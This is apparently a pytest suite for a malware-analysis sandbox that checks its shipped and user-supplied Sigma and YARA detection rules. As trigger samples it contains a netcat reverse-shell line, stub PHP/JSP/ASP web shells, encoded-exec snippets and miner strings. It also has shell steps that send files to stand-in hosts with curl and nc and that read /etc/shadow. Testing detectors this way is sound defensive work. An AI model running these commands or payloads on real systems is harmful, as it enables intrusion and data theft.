"""The shipped rules on real evidence, and users' own rules."""
import json
import os
import re
import shutil
import time

import pytest

from appliance import ROOT, SOURCES, wait_until

pytestmark = pytest.mark.any_engine
ACTS = sorted((SOURCES / "acts").glob("*.sh"))
ORDINARY = [line for line in (SOURCES / "ordinary.txt").read_text().splitlines() if not line.startswith("#")]


def names(run):
    return {signature["name"] for signature in run.report["signatures"]}


def listed(appliance, *arguments):
    result = appliance.call("rules", "list", "--json", *arguments)
    assert result.returncode == 0, result.stderr
    return json.loads(result.stdout)


def test_the_shipped_rules_all_load(appliance):
    rules = listed(appliance)["sigma"]
    assert {rule["status"] for rule in rules} == {"active", "part"}
    active = [rule for rule in rules if rule["status"] == "active"]
    techniques = {technique[:5] for rule in active for technique in rule["attack"]}
    assert len(active) >= 120 and len(techniques) >= 60
    assert all(rule["description"] and rule["attack"] and rule["tactics"] for rule in active)
    known = (ROOT / "reports/tables/techniques.txt").read_text()
    assert all(f"\n{technique} " in known for rule in active for technique in rule["attack"])


@pytest.mark.parametrize("file", [  # a change to a cron table makes a run wait for the next minute
    pytest.param(file, id=file.stem, marks=[pytest.mark.long] * (file.stem == "persistence")) for file in ACTS])
def test_each_act_fires_the_rule_that_it_names(appliance, file):
    run = appliance.detonate(file)
    assert set(re.findall(r"(?m)^# (\w+)$", file.read_text())) - names(run) == set()
    assert run.verdict in ("suspicious", "malicious")


def test_every_shipped_yara_rule_fires_wherever_it_should(appliance):
    # The texts are spelt backwards, so that the sample itself matches nothing.
    texts = {"Packed_With_UPX": "\x7fELF UPX!", "Mining_Pool_Address": "stratum+tcp://pool.test:3333",
             "Reverse_Shell_Command": "nc a.test 1 -e /bin/sh", "Miner_Program": "donate-level randomx cryptonight",
             "Device_Worm_Strings": "xc3511 vizxv /bin/busybox",
             "Hiding_Library": "\x7fELF ld.so.preload dlsym readdir",
             "Miner_Configuration": '{"pools": [{"url": "a.test", "user": "a"}]}',
             "XOR_String_Table": bytes(byte ^ 1 for byte in b"http:///bin/sh").decode(),
             "PHP_Web_Shell": "<?php exit; eval($_GET[0]);",
             "PHP_Indirect_Web_Shell": "<?php exit; $_GET[0]($_GET[1]);",
             "PHP_Encoded_Code": "<?php exit; eval(gzinflate(''));",
             "JSP_Web_Shell": '<% if (false) Runtime.getRuntime().exec(request.getParameter("a")); %>',
             "ASP_Web_Shell": '<% If False Then eval request("a") %>',
             "JavaScript_Obfuscator": "_0x1a2b['push'](_0x1a2b['shift']());" * 6,
             "JavaScript_Encoded_Code": "eval(Buffer.from('', 'base64').toString())",
             "Python_Encoded_Code": "exec(base64.b64decode(b''))",
             "Code_Pushed_Off_Screen": "a = 1" + " " * 200 + ";exec('')",
             "Code_In_Invisible_Characters": "\U000e0141" * 50,
             "EICAR_Test_File": "-" * 27 + "$EICAR-STANDARD-ANTIVIRUS-TEST-FILE!$"}
    backwards = [text[::-1] for text in texts.values()]
    run = appliance.shell('''for text; do number=$((number + 1)); echo "$text" | rev >"file$number"; done
curl -s --data-binary @file2 http://a.test/; nc -q 0 192.0.2.1 9 <file4''', "--", *backwards)
    assert texts.keys() == {rule["rule"] for rule in listed(appliance)["yara"]}
    found = {(match["rule"], match["where"]) for match in run.report["yara"] if match["where"] != "memory"}
    assert found == {(name, "dropped") for name in texts} | {("Mining_Pool_Address", "network"),
                                                             ("Miner_Program", "network")}


@pytest.mark.parametrize("command", [
    pytest.param(command, id=f"{number}-{command.split()[0]}", marks=[pytest.mark.long] * (number % 8 != 2))
    for number, command in enumerate(ORDINARY)])
def test_ordinary_work_is_clean(appliance, command):
    run = appliance.shell(f"set -e\n{command}")
    assert (run.verdict, run.run["exit_code"]) == ("clean", 0), run.summary


def test_a_trusted_name_buys_nothing(appliance):
    run = appliance.shell("""ln -s /bin/sh dpkg; ./dpkg -c 'echo >/etc/init.d/a'
mkdir own; cp /bin/cat own/sudo; own/sudo /etc/shadow""")
    assert {"init_script", "shadow_read"} <= names(run)


RULE = """title: {title}
id: {title}
author: A. Uthor
level: high
tags: [attack.command_and_control, attack.t1095, attack.s0002]
logsource: {{product: linux, category: process_creation}}
detection:
  selection:
    Image|endswith: {image}
    CommandLine|contains: {word}
  condition: selection
"""


@pytest.fixture
def stored(appliance, dropper_run):
    return shutil.copytree(dropper_run.folder, appliance.scratch / "stored")


def test_an_image_matches_as_invoked_and_as_resolved(appliance, stored):
    cases = {"/nc": "4444", "/nc.traditional": "4444", "/sh": "payload", "/dash": "payload",
             "/tmp/stage/payload": "two", "/ncat": "4444"}
    rules = appliance.file("mine.yml", "---\n".join(RULE.format(title=f"r{image}", image=image, word=word)
                                                    for image, word in cases.items()))
    run = appliance.analyse(stored, "--sigma", rules)
    mine = [signature for signature in run.report["signatures"] if signature["author"] == "A. Uthor"]
    assert [signature["id"] for signature in mine] == [f"r{image}" for image in list(cases)[:-1]]
    assert (mine[0]["attack"], mine[0]["tactics"]) == (["T1095"], ["command-and-control"])
    assert [(e["text"], e["ref"]) for e in mine[0]["evidence"]] == [("ran nc -w 1 192.0.2.10 4444", "/processes/6")]
    assert "(by A. Uthor)" in run.summary and run.verdict == "malicious"


def test_only_the_rules_of_a_sigmahq_checkout_are_taken(appliance):
    for folder in "rules", "rules-emerging-threats", "deprecated", "tests":
        (appliance.scratch / "hq" / folder).mkdir(parents=True)
        appliance.file(f"hq/{folder}/a.yml", RULE.format(title=folder, image="/nc", word="5555"))
    rules = listed(appliance, "--sigma", appliance.scratch / "hq")["sigma"]
    assert {rule["id"] for rule in rules if "/hq/" in rule["file"]} == {"rules", "rules-emerging-threats"}


def test_the_samples_folder_is_not_held_against_it(appliance, stored):
    cases = {"any": ("/tmp/*.sh", "/bin/sh"), "named": ("/tmp/dropper.sh", "/bin/sh"), "dropped": ("/tmp/*", "payload")}
    rules = appliance.file("mine.yml", "---\n".join(RULE.format(title=title, image=image, word=word)
                                                    for title, (image, word) in cases.items()))
    run = appliance.analyse(stored, "--sigma", rules)
    assert {row["id"]: row["incidental"] for row in run.report["signatures"] if row["id"] in cases} == {
        "any": True, "named": False, "dropped": True}
    run = appliance.analyse(stored, "--sigma", rules, "--silence", "named", "--silence", "dropped")
    assert run.report["signatures"][-1]["id"] == "any" and run.report["verdict"]["score"] == 5


def test_rules_test_explains_a_match_and_a_miss(appliance, stored):
    before = (stored / "report.json").read_bytes()
    rule = appliance.file("mine.yml", RULE.format(title="Mine", image="/nc", word="5555"))
    miss = appliance.call("rules", "test", rule, stored).stdout
    assert miss.startswith("No match: Mine") and "nearest is: ran nc -w 1 192.0.2.10 4444" in miss
    assert 'yes Image|endswith: "/nc"' in miss and 'no  CommandLine|contains: "5555"' in miss
    match = appliance.call("rules", "test", stored, "program_deleted_after_use").stdout
    assert match.startswith("Match: Deletes a program after starting it") and "delete /tmp/stage/payload" in match
    assert appliance.call("rules", "test", "Packed_With_UPX", stored).stdout.startswith("No match: Packed_With_UPX")
    assert appliance.call("rules", "test", "absent", stored).returncode == 2
    assert (stored / "report.json").read_bytes() == before


def test_a_correlation_can_reuse_a_shipped_rule(appliance, stored):
    rule = appliance.file("mine.yml", "title: Both\nname: both\ncorrelation: {type: temporal_ordered, timespan: 1h,\n"
                                      "  rules: [dropped_program_run, back_door_port]}")
    assert {"both", "back_door_port"} <= names(appliance.analyse(stored, "--sigma", rule))


def test_a_rule_can_be_silenced(appliance, stored, dropper_run):
    assert dropper_run.verdict == "suspicious" and "back_door_port" in names(dropper_run)
    appliance.file("detonator.conf", "silence = Back_Door_Port\n")
    appliance.environment["DETONATOR_HOME"] = str(appliance.scratch)
    run = appliance.analyse(stored)
    assert names(run) == names(dropper_run) - {"back_door_port"} and run.verdict != "suspicious"
    assert run.run["rules"] != dropper_run.run["rules"]


def test_no_rule_is_dropped_in_silence(appliance, stored):
    (appliance.scratch / "rules").mkdir()
    good = RULE.format(title="Good", image="/nc", word="4444")
    appliance.file("rules/a.yml", good.replace("linux", "macos"))
    appliance.file("rules/b.YAML", "title: Broken\n\tdetection: 1\n")
    appliance.file("rules/c.yml", "\ufeff" + good.replace("\n", "\r\n"))
    run = appliance.analyse(stored, "--sigma", "rules")
    assert run.report["signatures"][0]["id"] == "Good"
    assert "rules/b.YAML, line 2" in run.progress and "not used: 1" in run.progress
    rules = listed(appliance, "--sigma", "rules")["sigma"]
    assert [(rule["status"], rule["reason"][:17]) for rule in rules[-3:-1]] == [
        ("unused", "it is for macos, "), ("broken", "line 2: found a t")]


def test_a_yara_collection_loads_as_it_is_and_is_cached(appliance, stored):
    def matched():
        run = appliance.analyse(stored, "--yara", "rules")
        assert "skipped" not in run.progress
        return sorted((match["rule"], match["where"], match["level"]) for match in run.report["yara"])

    appliance.environment["DETONATOR_HOME"] = str(appliance.scratch)
    (appliance.scratch / "rules/sub").mkdir(parents=True)
    appliance.file("rules/index.yar", 'include "sub/base.inc"\ninclude "sub/uses.yar"\ninclude "sub/alone.yar"')
    appliance.file("rules/sub/base.inc", '\ufeffinclude "deep.inc"')
    deep = appliance.file("rules/sub/deep.inc", 'private rule Base { condition: filename == "payload" }')
    appliance.file("rules/sub/uses.yar", 'rule Uses { meta: score = 85 condition: Base and owner == "root" }')
    appliance.file("rules/sub/alone.yar", """import "hash" import "math" import "elf" import "pe" import "magic"
        rule Alone { condition: extension == ".sh" and filetype == "Script" and filepath == "/tmp/dropper.sh" and
            hash.md5(0, filesize) != "" and math.entropy(0, filesize) > 1 and magic.type() contains "shell" }""")
    assert matched() == [("Alone", "sample", "medium"), ("Uses", "dropped", "high")]
    [cache] = (appliance.scratch / "cache").glob("yara-*")
    written = cache.stat().st_ino
    assert len(matched()) == 2 and cache.stat().st_ino == written
    cache.write_bytes(cache.read_bytes()[:-9] + b"damaged!!")
    assert len(matched()) == 2
    deep.write_text("private rule Base { condition: false }")
    assert matched() == [("Alone", "sample", "medium")]


def test_a_former_title_still_silences_its_rule(appliance):
    lines = (ROOT / "reports/tables/former_titles.txt").read_text().splitlines()[1:]
    former = [line.split(" ", 1) for line in lines]
    rules = listed(appliance, *(word for _, title in former for word in ("--silence", title)))["sigma"]
    assert {rule["name"] for rule in rules if rule["status"] == "silenced"} == {name for name, _ in former}


def test_sigma_rules_are_cached_until_a_file_changes(appliance, stored):
    def titles():
        return [each["title"] for each in appliance.analyse(stored, "--sigma", rule).report["signatures"]]

    def caches():
        return {path: path.stat().st_ino for path in appliance.scratch.glob("cache/sigma-*")}

    appliance.environment["DETONATOR_HOME"] = str(appliance.scratch)
    text = "logsource: {category: process_creation}\ndetection: {it: {Image|endswith: /payload}, condition: it}\n"
    rule = appliance.file("mine.yml", "title: First\n" + text)
    wait_until(lambda: "First" in titles() and caches())
    written = caches()
    assert "First" in titles() and caches() == written
    [cache] = written
    cache.write_bytes(cache.read_bytes().replace(b"First", b"Wrong"))
    assert "First" in titles()
    # The same size and date, as when a tool keeps those.
    status = rule.stat()
    rule.write_text("title: Other\n" + text)
    os.utime(rule, ns=(status.st_atime_ns, status.st_mtime_ns))
    wait_until(lambda: time.time() > rule.stat().st_ctime + 3)
    assert "Other" in titles()
